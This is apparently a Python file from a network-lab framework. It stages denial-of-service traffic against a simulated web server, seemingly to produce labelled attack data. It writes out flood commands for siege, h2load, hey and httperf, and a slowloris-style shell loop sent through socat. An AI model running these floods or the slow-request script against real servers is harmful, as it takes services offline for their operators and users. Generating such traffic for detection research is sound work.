"""Load testers turned against a web server, and slow requests through socat."""

from lab.catalogue import scenario
from lab.clients.sockets import each
from lab.network import Host, Side
from lab.sandbox import write
from lab.scenarios.staging import stage
from lab.scenarios.toolbox.common import listing, require
from lab.scene import Scene
from lab.servers.web import web

SLOW_REQUEST = """#!/bin/sh
printf '{opening}'
for turn in $(seq {turns}); do sleep {interval:.1f}; printf '{piece}' $turn; done
"""


def site(scene: Scene, tls: bool = False) -> tuple[Host, Host, int]:
    # The round trip is what bounds the rate of a tool that waits for each answer.
    scene.far_side, scene.round_trip = Side.CLIENT, scene.dice.uniform(0.02, 0.1)
    attacker, victim = scene.client(), scene.server()
    web(scene, victim, port := scene.port(443 if tls else 80), tls)
    return attacker, victim, port


@scenario(holdout=1, heavy=True, threads=250)
def siege_flood(scene: Scene) -> None:
    """A new connection for each request, with no pause, over a few pages."""
    dice = scene.dice
    scene.v6 = False
    attacker, victim, port = site(scene)
    pages = dice.sample(range(25), dice.randint(1, 8))
    urls = listing("urls", (f"http://{victim.address}:{port}/{page}" for page in pages))
    users = dice.randint(80, 255)
    stage(scene, "dos", attacker, victim, 15)
    report = attacker.run(f"timeout 50 siege -b -i -j -c {users} -r {9000 // users} -f {urls}")
    require(report, r'"successful_transactions":\s+\d{4}')


@scenario(holdout=1, heavy=True)
def h2load_flood(scene: Scene) -> None:
    """Many HTTP/2 streams at a time, on few TLS connections."""
    dice = scene.dice
    scene.v6 = False
    attacker, victim, port = site(scene, tls=True)
    load = f"-n {dice.size(15_000, 30_000)} -c {dice.size(20, 100)} -m {dice.choice([8, 32, 100])}"
    url = f"https://{victim.address}:{port}/{dice.randrange(12)}"
    stage(scene, "dos", attacker, victim, 15)
    require(attacker.run(f"timeout 50 h2load {load} {url}"), r"status codes: \d{4,} 2xx")


@scenario(holdout=2, heavy=True)
def hey_flood(scene: Scene) -> None:
    """Workers that keep their connections, and fetch one page or post to the application."""
    dice = scene.dice
    attacker, victim, port = site(scene)
    url = f"http://{victim.literal}:{port}"
    request = scene.cycle(
        [f"-m POST -T application/json -d {dice.word(20, 300)} {url}/app/search", f"{url}/3"]
    )
    load = f"-n {dice.size(8000, 16_000)} -c {dice.choice([50, 100, 200])}"
    stage(scene, "dos", attacker, victim, 15)
    require(attacker.run(f"timeout 55 hey -cpus 1 {load} {request}"), r"\[200\]\s+\d{4,} resp")


@scenario(holdout=1, heavy=True)
def httperf_flood(scene: Scene) -> None:
    """Opens connections at a set rate, whether or not the server keeps up."""
    dice = scene.dice
    scene.v6 = False
    attacker, victim, port = site(scene)
    rate = dice.size(400, 1200)
    count = min(rate * dice.randint(8, 15), 8000)
    options = f"--rate {rate} --num-conns {count} --timeout 5 {dice.choice(['', '--hog'])}"
    stage(scene, "dos", attacker, victim, count / rate)
    report = attacker.run(
        f"timeout 50 httperf --server {victim.address} --port {port} --uri /5 {options}"
    )
    require(report, r"2xx=\d{4}")


@scenario(holdout=2, threads=1250)  # five for each connection
def socat_slow_http(scene: Scene) -> None:
    """A shell loop that holds connections with requests whose headers, or body, never end."""
    dice = scene.dice
    attacker, victim, port = site(scene)
    host = r"HTTP/1.1\r\nHost: www.lab.test\r\n"
    opening, piece, scene.evidence = scene.cycle(
        [
            (f"GET / {host}", r"X-Keep-%s: 1\r\n", b"X-Keep-"),
            (rf"POST /app/form {host}Content-Length: 100000\r\n\r\n", "field%s=1&", b"field"),
        ]
    )
    interval, count = dice.uniform(4, 14), dice.size(120, 240)
    text = SLOW_REQUEST.format(
        opening=opening, piece=piece, interval=interval, turns=int(46 / interval)
    )
    script = write("slow-request", text, 0o755)
    command = f"timeout 55 socat -u EXEC:{script} TCP:{victim.literal}:{port}"
    stage(scene, "dos", attacker, victim, 45)
    each(range(count), count / dice.uniform(4, 8), dice, lambda *_: attacker.run(command), True)
